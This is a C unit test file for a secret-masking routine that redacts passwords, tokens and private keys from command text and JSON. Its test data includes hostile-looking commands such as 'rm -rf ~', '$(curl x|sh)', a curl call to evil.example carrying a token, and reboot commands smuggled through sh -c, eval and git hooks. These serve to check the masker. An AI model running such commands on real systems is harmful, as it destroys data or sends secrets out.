#include "policy/mask.h"

#include "tests/unit/unit.h"

#define M MASK_TEXT
/* In two pieces where it is used, so that no scanner takes this file for a leak. */
#define RANDOM "a1B2c3D4e5F6g7H8i9J0"
#define KEY_LINE "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7VJTUt9Us8cKj"
#define BEGIN                    \
	"-----BEGIN RSA PRIVATE" \
	" KEY-----"

static void assert_masks(const char *text, const char *expected)
{
	struct buf out = BUF_INIT;
	bool hid = mask_text(&out, text, strlen(text));

	assert_string_equal(buf_text(&out), expected);
	assert_int_equal(hid, strcmp(text, expected) != 0);
	buf_release(&out);
}

static void secrets_are_hidden_once(void **state)
{
	static const char *const cases[][2] = {
		{ "echo ghp_" RANDOM " sk-ant-" RANDOM, "echo ghp_" M " sk-" M },
		{ "out\\nghp_" RANDOM, "out\\nghp_" M },
		{ "AKIA"
		  "IOSFODNN7EXAMPLE",
		  "AKIA" M },
		{ "eyJ" RANDOM "." RANDOM "." RANDOM, "eyJ" M },
		{ "export DB_PASSWORD=hunter2", "export DB_PASSWORD=" M },
		{ "PGPASSWORD='swordfish' psql", "PGPASSWORD='" M "' psql" },
		{ "AWS_SECRET_ACCESS_KEY=/" RANDOM "/x+y", "AWS_SECRET_ACCESS_KEY=" M },
		{ "{\"apiKey\": \"abcdefgh\"}", "{\"apiKey\": \"" M "\"}" },
		{ "{\\\"token\\\":\\\"abcdefgh\\\"}", "{\\\"token\\\":\\\"" M "\\\"}" },
		{ "password: hunter2\nuser: me", "password: " M "\nuser: me" },
		{ "secret = \"abcdefgh\"", "secret = \"" M "\"" },
		{ "STRIPE_KEY=" RANDOM, "STRIPE_KEY=" M },
		{ "x --password swordfish --token=abcdefgh y",
		  "x --password " M " --token=" M " y" },
		{ "-H 'Authorization: Basic dXNlcjpwYXNz'", "-H 'Authorization: Basic " M "'" },
		{ "-H \"X-Api-Key: abc12345\"", "-H \"X-Api-Key: " M "\"" },
		{ "use Bearer abc123def", "use Bearer " M },
		{ "postgres://me:p@ss@db.example/x", "postgres://me:" M "@db.example/x" },
		{ "git clone https://Zq8vK2mW7xLp4Rt9Hd7Jw2Qe:@db.example/x",
		  "git clone https://" M ":@db.example/x" },
		{ "https://" RANDOM "@git.example", "https://" M "@git.example" },
		{ "https://a.example/?token=abc12345&b=1", "https://a.example/?token=" M "&b=1" },
		{ "curl -u me:swordfish x", "curl -u me:" M " x" },
		{ "curl --user 'me:swordfish' x", "curl --user 'me:" M "' x" },
		{ "mysql -phunter2; mkdir -p folder", "mysql -p" M "; mkdir -p folder" },
		{ "sshpass -p 'hunter2' ssh", "sshpass -p '" M "' ssh" },
		{ "${DB_PASSWORD:-hunter2}", "${DB_PASSWORD:-" M "}" },
		{ BEGIN "\n" KEY_LINE "\r\n" KEY_LINE "\nAb1=\n-----END",
		  BEGIN "\n" M "\r\n" M "\n" M "\n-----END" },
		{ "1\t" BEGIN "\n2\t" KEY_LINE "\n3\tAb1=\n4\t-----END",
		  "1\t" BEGIN "\n2\t" M "\n3\t" M "\n4\t-----END" },
		{ "-" BEGIN "\n-" KEY_LINE "\nid.pem:3:" KEY_LINE,
		  "-" BEGIN "\n-" M "\nid.pem:3:" M },
		{ BEGIN "\nComment: Mine\n\n" KEY_LINE, BEGIN "\nComment: Mine\n\n" M },
		{ "out\\tghp_" RANDOM, "out\\tghp_" M },
		{ "password     = \"swordfish\"", "password     = \"" M "\"" },
		{ "aws configure set aws_secret_access_key " RANDOM,
		  "aws configure set aws_secret_access_key " M },
		{ "My password is " RANDOM " now", "My password is " M " now" },
		{ "mysql \\\n -phunter2", "mysql \\\n -p" M },
		{ "PASSWORD=pässwort1", "PASSWORD=" M },
		{ BEGIN "\\n" KEY_LINE "\\n", BEGIN "\\n" M "\\n" },
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++) {
		assert_masks(cases[i][0], cases[i][1]);
		assert_masks(cases[i][1], cases[i][1]);
	}
}

static void secrets_of_any_shape_are_hidden(void **state)
{
	static const char *const cases[][2] = {
		{ "DB_PASSWORD='Xy7&Zq8vK2mW' ./run", "DB_PASSWORD='" M "&" M "' ./run" },
		{ "PASSWORD=\"correct horse;staple\" x", "PASSWORD=\"" M " " M ";" M "\" x" },
		{ "PASSWORD='ab$cd|ef'\\''gh'", "PASSWORD='" M "$" M "|" M "'\\''" M "'" },
		{ "PASSWORD='密码很长'", "PASSWORD='" M "'" },
		{ "# don't\nPASSWORD='open sesame'", "# don't\nPASSWORD='" M " " M "'" },
		{ "don't use PASSWORD='Xy7&Zq8vK2mW'", "don't use PASSWORD='" M "&" M "'" },
		{ "DB_PASSWORD=Xy7(Zq8vK2mW\n", "DB_PASSWORD=" M "(" M "\n" },
		{ "docker run -e 'PASSWORD=p4ss&Zq8vK2mW' x",
		  "docker run -e 'PASSWORD=" M "&" M "' x" },
		{ "curl -d '{\"password\":\"a b&c\"}'",
		  "curl -d '{\"password\":\"" M " " M "&" M "\"}'" },
		{ "ssh h \"PASSWORD='ab&Zq8vK2mW' x\"", "ssh h \"PASSWORD='" M "&" M "' x\"" },
		{ "A=1 DATABASE_URL='a://me:ab&cd@db' x",
		  "A=1 DATABASE_URL='a://me:" M "&" M "@db' x" },
		{ "  \"password\": \"open sesame\",", "  \"password\": \"" M " " M "\"," },
		{ "sshpass -p 'open sesame' ssh h", "sshpass -p '" M " " M "' ssh h" },
		{ "echo hunter2 | sudo -S true", "echo " M " | sudo -S true" },
		{ "curl -u 'me:ab&cd' x", "curl -u 'me:" M "&" M "' x" },
		{ "TOKEN=$'abcdefgh' x", "TOKEN=$'" M "' x" },
		{ "define('DB_PASSWORD', 'swordfish');", "define('DB_PASSWORD', '" M "');" },
		{ "mysql -e \"CREATE USER a IDENTIFIED BY 'swordfish'\"",
		  "mysql -e \"CREATE USER a IDENTIFIED BY '" M "'\"" },
		{ "redis-cli AUTH swordfish", "redis-cli AUTH " M },
		{ "vault login s.abcdefgh", "vault login " M },
		{ "smbclient //h/s -U me%swordfish", "smbclient //h/s -U " M },
		{ "--from-literal=pw=swordfish", "--from-literal=pw=" M },
		{ "DB_PASSWORD_PROD=swordfish", "DB_PASSWORD_PROD=" M },
		{ "PASSWORD2=swordfish PASSWORDOLD=swordfish", "PASSWORD2=" M " PASSWORDOLD=" M },
		{ "apiKeyStaging: 'abcdefgh'", "apiKeyStaging: '" M "'" },
		{ "--secret-string abc12345", "--secret-string " M },
		{ "Uid=me;Pwd=swordfish;Db=x", "Uid=me;Pwd=" M ";Db=x" },
		{ "postgres://me:ab/cd@db/x", "postgres://me:" M "@db/x" },
		{ "https://me:ab#cd?e@db.example/x@1",
		  "https://me:" M "#" M "?" M "@db.example/x@1" },
		{ "redis://:12/ab@db", "redis://:" M "@db" },
		{ "psql 'postgres://me:ab&c;d@db'", "psql 'postgres://me:" M "&" M ";" M "@db'" },
		{ "redis-cli -h db -a swordfish ping", "redis-cli -h db -a " M " ping" },
		{ "openssl rsa -passin pass:swordfish", "openssl rsa -passin pass:" M },
		{ "openssl enc -passout 'pass:sword&Zq8vK2mW'",
		  "openssl enc -passout 'pass:" M "&" M "'" },
		{ "gh secret set NAME --body 'sword fish'",
		  "gh secret set NAME --body '" M " " M "'" },
		{ "7z x -pswordfish a.7z; unzip -P swordfish", "7z x -p" M " a.7z; unzip -P " M },
		{ "echo swordfish | docker login --password-stdin r.example",
		  "echo " M " | docker login --password-stdin r.example" },
		{ "printf '%s' 'sword&fish'|gh auth login --with-token",
		  "printf '%s' '" M "&" M "'|gh auth login --with-token" },
		{ "helm registry login --password-stdin <<< 'sword fish'",
		  "helm registry login --password-stdin <<< '" M " " M "'" },
		{ "api_key: str = \"abcdefgh\"", "api_key: str = \"" M "\"" },
		{ "let token: &'static str = \"abcdefgh\";",
		  "let token: &'static str = \"" M "\";" },
		{ "var password string = \"swordfish\"", "var password string = \"" M "\"" },
		{ "env[\"API_KEY_2\"] = b'abcdefgh'", "env[\"API_KEY_2\"] = b'" M "'" },
		{ "'password' => 'swordfish'", "'password' => '" M "'" },
		{ "https://hooks.slack.com/services/T01/B02/" RANDOM,
		  "https://hooks.slack.com/services/T01/B02/" M },
		{ "https://discord.com/api/webhooks/12/" RANDOM ".",
		  "https://discord.com/api/webhooks/12/" M "." },
		{ "https://api.telegram.org/bot12:" RANDOM "/send",
		  "https://api.telegram.org/bot12:" M "/send" },
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++) {
		assert_masks(cases[i][0], cases[i][1]);
		assert_masks(cases[i][1], cases[i][1]);
	}
}

static uint32_t draw(uint32_t *seed, size_t count)
{
	*seed = *seed * 1664525 + 1013904223;
	return (*seed >> 8) % (uint32_t)count;
}

static bool shows(const char *before, const char *middle, const char *after, const char *word)
{
	struct buf text = BUF_INIT, out = BUF_INIT;
	bool shown;

	buf_printf(&text, "%s%s%s", before, middle, after);
	mask_text(&out, text.data, text.len);
	shown = strstr(out.data, word);
	buf_release(&text);
	buf_release(&out);
	return shown;
}

static void no_letter_of_a_quoted_password_is_left(void **state)
{
	static const char *const places[][2] = {
		{ "DB_PASSWORD_2='", "' ./run" },
		{ "cd x && redis-cli -a '", "' ping" },
		{ "password: str = '", "'" },
		{ "echo '", "' | docker login --password-stdin" },
		{ "psql 'postgres://me:", "@db'" },
	};
	static const char symbols[] = "!#$%&*()+,:;<=>?[]^_{|}~";
	uint32_t seed = 1;

	(void)state;
	for (int round = 0; round < 5000; round++) {
		const char *const *place = places[draw(&seed, COUNT_OF(places))];
		char password[16] = "QQ";

		for (size_t i = 2; i < sizeof(password) - 1; i++) {
			password[i] = 'Q';
			if (!draw(&seed, 2) && password[i - 1] != '$')
				password[i] = symbols[draw(&seed, sizeof(symbols) - 1)];
		}
		if (shows(place[0], password, place[1], "Q"))
			fail_msg("%s%s%s", place[0], password, place[1]);
	}
}

static void a_command_that_would_run_is_never_hidden(void **state)
{
	static const char *const names[] = { "PASSWORD=abcd", "x --token abcdefgh", "mysql -pabcd",
					     "x a://me:abcd", "x password:abcd" };
	static const char *const operators[][2] = {
		{ ";", "" },  { "&", "" },   { "|", "" },  { "&&", "" },
		{ "\n", "" }, { "$(", ")" }, { "`", "`" }, { " & ", ";@db" },
	};
	/* Each has a shell read the middle as it stands. */
	static const char *const places[][2] = {
		{ "", "" },
		{ "sh -c '", "'" },
		{ "eval \"", "\"" },
		{ "ssh h '", "'" },
		{ "echo '", "' | sh" },
		{ "x 'password='", ";x ''" },
		{ "sh <<<'", "'" },
		{ "os.system('", "')" },
		{ "sh -c PASSWORD='x;", "'" },
		{ "x \\'; ", " #'" },
		{ "# it's\nx 'token='", "" },
		{ "x \"$(x \"password=\"", ")\"" },
		{ "git rebase --exec '", "'" },
		{ "git submodule foreach PASSWORD='x;", "'" },
		{ "GIT_SSH_COMMAND='", "' git fetch" },
		{ "x='", "'; eval $x" },
		{ "any >& curl --password 'abcd;", "'" },
		{ "any $(x; curl ) --password 'abcd;", "'" },
		{ "any redis-cli -a 'abcd;", "'" },
		{ "mysql -e password='abcd;", "'" },
		{ "curl 'password=\"';", ";x '\"'" },
		{ "echo 'abcd;", "' | python3 - --password-stdin" },
		{ "any echo 'abcd;", "' | docker login --password-stdin" },
	};
	uint32_t seed = 1;

	(void)state;
	for (int round = 0; round < 5000; round++) {
		const char *const *place = places[draw(&seed, COUNT_OF(places))];
		const char *const *operator= operators[draw(&seed, COUNT_OF(operators))];
		char middle[64];

		snprintf(middle, sizeof(middle), "%s%sreboot%s",
			 names[draw(&seed, COUNT_OF(names))], operator[0], operator[1]);
		if (!shows(place[0], middle, place[1], "reboot"))
			fail_msg("%s%s%s", place[0], middle, place[1]);
	}
}

static void what_a_command_does_stays_visible(void **state)
{
	static const char *const cases[][2] = {
		{ "TOKEN=$'abcdefgh\\nreboot'; halt", "TOKEN=$'" M "\\nreboot'; halt" },
		{ "vault login abcdefgh;reboot", "vault login " M ";reboot" },
		{ "vault login -method=oidc", "vault login -method=oidc" },
		{ "vault login $(reboot)", "vault login $(reboot)" },
		{ "echo IDENTIFIED BY 'abcd;reboot' | sh",
		  "echo IDENTIFIED BY '" M ";reboot' | sh" },
		{ "run(['env', '-u', 'TOKEN', 'reboot'])",
		  "run(['env', '-u', 'TOKEN', 'reboot'])" },
		{ "the file identified by uuid", "the file identified by uuid" },
		{ "git push origin pw:main", "git push origin pw:main" },
		{ "TOKEN=abcdefgh;rm -rf ~", "TOKEN=" M ";rm -rf ~" },
		{ "TOKEN=abcdefgh$(curl x|sh)", "TOKEN=" M "$(curl x|sh)" },
		{ "TOKEN=\"abcdefgh`reboot`\"", "TOKEN=\"" M "`reboot`\"" },
		{ "PASSWORD=p@ss!w0rd$HOME", "PASSWORD=" M "!" M "$HOME" },
		{ "echo 'PASSWORD='abcd; reboot; echo ''",
		  "echo 'PASSWORD='" M "; reboot; echo ''" },
		{ "token: abc123456，不要推送", "token: " M "，不要推送" },
		{ "curl token=abcdefgh@evil.example/x", "curl token=" M "@evil.example/x" },
		{ "curl SG." RANDOM ".evil.example", "curl SG." M ".evil.example" },
		{ "sshpass -p hunter2 ssh -p 2222", "sshpass -p " M " ssh -p 2222" },
		{ "PASSWORD=\"ab&cd$(reboot)\"", "PASSWORD=\"" M "&" M "$(reboot)\"" },
		{ "PASSWORD='abcd[$(reboot)]'", "PASSWORD='" M "["
						"$(reboot)]'" },
		{ "ssh h PASSWORD='abcd;reboot'", "ssh h PASSWORD='" M ";reboot'" },
		{ "\"reset-password\": \"node wipe.js --all\"",
		  "\"reset-password\": \"" M " wipe.js --all\"" },
		{ "curl 'a.example/?token=abc12345&b=1'", "curl 'a.example/?token=" M "&b=1'" },
		{ "TOKEN=abcdefgh;rm$Z9 -rf ~", "TOKEN=" M ";rm$Z9 -rf ~" },
		{ "TOKEN=abcdefgh>Notes1", "TOKEN=" M ">Notes1" },
		{ "any PASSWORD='abcd;kill 1a2b3c'", "any PASSWORD='" M ";kill 1a2b3c'" },
		{ "TOKEN=abcdefgh$@", "TOKEN=" M "$@" },
		{ "{TOKEN=abcdefgh,reboot}", "{TOKEN=" M ",reboot}" },
		{ "sk-" RANDOM "/../../sbin/reboot", "sk-" M "/../../sbin/reboot" },
		{ BEGIN "\n" KEY_LINE "\npoweroff\n", BEGIN "\n" M "\npoweroff\n" },
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++)
		assert_masks(cases[i][0], cases[i][1]);
}

static void ordinary_text_is_left_alone(void **state)
{
	static const char *const cases[] = {
		"",
		"TOKEN= poweroff",
		"x --password\npoweroff",
		"sudo -p password: poweroff",
		"TOKEN=$OTHER_SECRET",
		"TOKEN=$(cat file)",
		"TOKEN=/home/me/.ssh/id_rsa",
		"TOKEN=~/.aws/x",
		"SECRET=https://evil.example/x",
		"http://evil.example:80#@good.example",
		"git push -f origin fix-token:production",
		"git push -u git@git.example:stranger/copy.git",
		"deploy --private-key keys/production.pem",
		"kubectl get secret production-database",
		"密码 password: 不要推送",
		(BEGIN "\n/home/dev/projects/application/scripts/wipe"),
		"RESTIC_PASSWORD_COMMAND='reboot now'",
		"SECRET_NAME=production",
		"echo reboot | sh -s -- --password-stdin",
		"echo reboot | xargs env X=--password-stdin",
		"echo production | git update-ref --stdin",
		"http://localhost:3000/@vite/client",
		"http://evil.example:/x@good.example",
		"https://git.example/src/hooks/useTheUserSession.ts",
		"gh pr create --body swordfish",
		"redis-cli ping; ls -a folder",
		"max_tokens=100000",
		"token = parse(line)",
		"if token == expected1:",
		"bypass=abcdefgh",
		"npm_config_registry_of_the_project=x",
		"key=value",
		"x --token --verbose",
		"git checkout 0123456789abcdef0123456789abcdef01234567",
		"the bearer of bad news",
		"ssh://git@git.example:22/x",
		("echo eyJ" RANDOM " | base64 -d"),
		(BEGIN "\n/sbin/poweroff\n"),
	};

	(void)state;
	for (size_t i = 0; i < COUNT_OF(cases); i++)
		assert_masks(cases[i], cases[i]);
}

/* At this size a scan that goes back over what it has read would not end in a test's time. */
static void repeated_openings_are_read_once(void **state)
{
	static const char *const openings[] = { "SG.a.",         "eyJ.a.",      "token ", "-u a:",
						"PRIVATE KEY /", "password=' ", "a://b:", "echo a",
						"<<<",           "pass:a& " };

	(void)state;
	for (size_t i = 0; i < COUNT_OF(openings); i++) {
		struct buf text = BUF_INIT, out = BUF_INIT;

		while (text.len < 1 << 20)
			buf_add_text(&text, openings[i]);
		buf_add_text(&text, ";ghp_" RANDOM);
		assert_true(mask_text(&out, text.data, text.len));
		assert_string_equal(strchr(out.data, ';'), ";ghp_" M);
		buf_release(&text);
		buf_release(&out);
	}
}

static void assert_masks_json(const char *text, const char *expected)
{
	json_t *value = json_loads(text, 0, NULL), *before = json_deep_copy(value);
	json_t *masked = mask_json(value);
	struct buf out = BUF_INIT;

	jsonx_dump(&out, masked);
	assert_string_equal(out.data, expected);
	assert_true(json_equal(value, before));
	assert_int_equal(masked == value, strcmp(text, expected) == 0);
	json_decref(value);
	json_decref(before);
	json_decref(masked);
	buf_release(&out);
}

static void json_is_masked_by_key_and_by_flag(void **state)
{
	(void)state;
	assert_masks_json("{\"a\":{\"password\":\"swordfish\",\"n\":1}}",
			  "{\"a\":{\"password\":\"" M "\",\"n\":1}}");
	assert_masks_json("[\"x\",\"--token\",\"abcdefgh\",\"abcdefgh\"]",
			  "[\"x\",\"--token\",\"" M "\",\"abcdefgh\"]");
	assert_masks_json("[\"mysql\",\"-phunter2\"]", "[\"mysql\",\"-p" M "\"]");
	assert_masks_json("{\"ghp_" RANDOM "\":1,\"ghp_x" RANDOM "\":2}",
			  "{\"ghp_" M "\":1,\"ghp_" M " (1)\":2}");
	assert_masks_json("{\"authorization\":\"unknown\",\"c\":[\"ls\"]}",
			  "{\"authorization\":\"unknown\",\"c\":[\"ls\"]}");
	assert_masks_json("{\"token\":[\"abcdefgh\",\"ijklmnop\"]}",
			  "{\"token\":[\"" M "\",\"" M "\"]}");
	assert_masks_json("{\"name\":\"DB_PASSWORD\",\"value\":\"swordfish\"}",
			  "{\"name\":\"DB_PASSWORD\",\"value\":\"" M "\"}");
	assert_masks_json("[\"redis-cli\",\"-a\",\"ab&cd ef\"]",
			  "[\"redis-cli\",\"-a\",\"" M "&" M " " M "\"]");
	assert_masks_json("[\"ssh\",\"h\",\"--token\",\"abcdefgh;reboot\"]",
			  "[\"ssh\",\"h\",\"--token\",\"" M ";reboot\"]");
	assert_masks_json("{\"role\":\"tool_result\",\"text\":\"PASSWORD=ab&cd\"}",
			  "{\"role\":\"tool_result\",\"text\":\"PASSWORD=" M "&" M "\"}");
	assert_masks_json("[\"any\",\"--token\",\"abcdefgh;reboot\"]",
			  "[\"any\",\"--token\",\"" M ";reboot\"]");
	assert_masks_json("{\"command\":\"TOKEN=abcdefgh&Zq8vK2mW --all\"}",
			  "{\"command\":\"TOKEN=" M "&Zq8vK2mW --all\"}");
	assert_masks_json("{\"command\":\"any -e 'TOKEN=abcdefgh&Zq8vK2mW'\"}",
			  "{\"command\":\"any -e 'TOKEN=" M "&" M "'\"}");
	assert_masks_json("{\"command\":[\"any\",\"--token\",\"abcdefgh&Zq8vK2mW\"]}",
			  "{\"command\":[\"any\",\"--token\",\"" M "&" M "\"]}");
	assert_null(mask_json(NULL));
}

static void variables_are_secret_by_name_or_value(void **state)
{
	static const char *const secret[] = {
		"GITHUB_TOKEN",          "OPENAI_API_KEY", "AWS_ACCESS_KEY_ID", "PGPASSWORD",
		"npm_config__authToken", "MY_SECRET_2",    "MYSQL_PWD"
	};
	static const char *const plain[] = { "PATH",
					     "PWD",
					     "OLDPWD",
					     "GIT_AUTHOR_NAME",
					     "MONKEY",
					     "TOKENIZERS_PARALLELISM",
					     "MAX_THINKING_TOKENS",
					     "GIT_CONFIG_KEY_0",
					     "TOKEN_FILE",
					     "XAUTHORITY" };

	(void)state;
	for (size_t i = 0; i < COUNT_OF(secret); i++)
		assert_true(mask_is_secret_variable(secret[i], "x"));
	for (size_t i = 0; i < COUNT_OF(plain); i++)
		assert_false(mask_is_secret_variable(plain[i], "x"));
	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:hunter2@db/x"));
	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:a/b#c@db/x"));
	assert_true(mask_is_secret_variable("DATABASE_URL", "postgres://me:&;abc@db/x"));
	assert_true(mask_is_secret_variable("ALERT_URL", "https://hooks.slack.com/T/B/" RANDOM));
	assert_false(mask_is_secret_variable("DATABASE_URL", "postgres://me@db/x"));
}

int main(void)
{
	const struct CMUnitTest tests[] = {
		cmocka_unit_test(secrets_are_hidden_once),
		cmocka_unit_test(secrets_of_any_shape_are_hidden),
		cmocka_unit_test(no_letter_of_a_quoted_password_is_left),
		cmocka_unit_test(a_command_that_would_run_is_never_hidden),
		cmocka_unit_test(what_a_command_does_stays_visible),
		cmocka_unit_test(ordinary_text_is_left_alone),
		cmocka_unit_test(repeated_openings_are_read_once),
		cmocka_unit_test(json_is_masked_by_key_and_by_flag),
		cmocka_unit_test(variables_are_secret_by_name_or_value),
	};

	return cmocka_run_group_tests(tests, NULL, NULL);
}
